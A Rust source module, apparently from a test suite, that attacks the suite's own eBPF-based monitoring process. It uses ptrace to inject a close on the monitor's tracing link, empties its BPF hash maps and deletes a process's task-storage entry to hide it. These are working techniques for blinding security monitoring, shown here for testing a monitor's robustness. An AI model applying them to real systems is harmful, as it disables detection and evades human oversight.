//! Blinding the suite's own witness, as root on its machine could. Only that process's descriptors are touched.

use std::fs::{self, File};
use std::os::fd::AsRawFd;

use anyhow::{Context, Result, ensure};

use crate::sys::{self, Argument, NULL, own};

const MAP_DELETE_ELEM: i32 = 3;
const MAP_GET_NEXT_KEY: i32 = 4;
const LINKS: [&str; 2] = ["link_type:\ttracing\n", "link_type:\traw_tracepoint\n"];
const HASH_MAPS: [&str; 2] = ["map_type:\t1\n", "map_type:\t9\n"];
const TASK_STORAGE: [&str; 1] = ["map_type:\t29\n"];

/// The kernel keeps a tracing link for as long as it is open, so the witness is made to close its last one.
pub fn detach_a_probe(witness: i32) -> Result<()> {
    let link = descriptors(witness, &LINKS)?.into_iter().max().context("it has no link")?;
    sys!(SYS_ptrace, libc::PTRACE_SEIZE, witness, NULL, NULL)?;
    sys!(SYS_ptrace, libc::PTRACE_INTERRUPT, witness, NULL, NULL)?;
    sys::wait(witness)?;
    // SAFETY: registers are plain numbers.
    let mut saved: libc::user_regs_struct = unsafe { std::mem::zeroed() };
    let exchange = |request, registers: &mut libc::user_regs_struct| {
        let mut place = libc::iovec { iov_len: size_of_val(registers), iov_base: (&raw mut *registers).cast() };
        sys::call(libc::SYS_ptrace, &[request, witness.word(), libc::NT_PRSTATUS.word(), (&raw mut place).word()])
    };
    exchange(libc::PTRACE_GETREGSET.word(), &mut saved)?;
    exchange(libc::PTRACE_SETREGSET.word(), &mut closing(saved, link))?;
    sys!(SYS_ptrace, libc::PTRACE_SINGLESTEP, witness, NULL, NULL)?;
    sys::wait(witness)?;
    exchange(libc::PTRACE_SETREGSET.word(), &mut saved)?;
    sys!(SYS_ptrace, libc::PTRACE_DETACH, witness, NULL, NULL)?;
    ensure!(!descriptors(witness, &LINKS)?.contains(&link), "the link is still open");
    Ok(())
}

/// The registers that make a thread, interrupted in a syscall, run that instruction again as a `close`.
#[cfg(target_arch = "x86_64")]
fn closing(waiting: libc::user_regs_struct, descriptor: i32) -> libc::user_regs_struct {
    let (rax, rdi) = (libc::SYS_close as u64, descriptor as u64);
    libc::user_regs_struct { rip: waiting.rip - 2, orig_rax: u64::MAX, rax, rdi, ..waiting }
}

/// Here the kernel has already stepped back to the instruction.
#[cfg(target_arch = "aarch64")]
fn closing(mut waiting: libc::user_regs_struct, descriptor: i32) -> libc::user_regs_struct {
    (waiting.regs[8], waiting.regs[0]) = (libc::SYS_close as u64, descriptor as u64);
    waiting
}

/// Those that are not frozen.
pub fn empty_hash_maps(witness: i32) -> Result<()> {
    let (mut key, mut deleted) = ([0u8; 8192], 0);
    for map in maps(witness, &HASH_MAPS)? {
        while bpf(MAP_GET_NEXT_KEY, &map, NULL, key.as_mut_ptr().word())
            && bpf(MAP_DELETE_ELEM, &map, key.as_ptr().word(), NULL)
        {
            deleted += 1;
        }
    }
    ensure!(deleted > 0, "the witness has no hash map that can be emptied");
    Ok(())
}

pub fn unmark(witness: i32, pid: i32) -> Result<()> {
    let process = own(sys!(SYS_pidfd_open, pid, 0)?);
    let key = process.as_raw_fd();
    let maps = maps(witness, &TASK_STORAGE)?;
    ensure!(!maps.is_empty(), "the witness has no map of tasks");
    for map in maps {
        bpf(MAP_DELETE_ELEM, &map, (&raw const key).word(), NULL);
    }
    Ok(())
}

fn bpf(command: i32, map: &File, key: usize, value: usize) -> bool {
    let attributes = [map.word(), key, value, 0];
    sys!(SYS_bpf, command, attributes.as_ptr(), size_of_val(&attributes)).is_ok()
}

fn maps(witness: i32, kinds: &[&str]) -> Result<Vec<File>> {
    let process = own(sys!(SYS_pidfd_open, witness, 0)?);
    descriptors(witness, kinds)?.into_iter().map(|map| Ok(own(sys!(SYS_pidfd_getfd, &process, map, 0)?))).collect()
}

/// Those whose description has one of these lines.
fn descriptors(witness: i32, lines: &[&str]) -> Result<Vec<i32>> {
    let fitting = |entry: fs::DirEntry| {
        let description = fs::read_to_string(entry.path()).ok()?;
        lines.iter().any(|line| description.contains(line)).then(|| entry.file_name().to_str()?.parse().ok())?
    };
    Ok(fs::read_dir(format!("/proc/{witness}/fdinfo"))?.flatten().filter_map(fitting).collect())
}
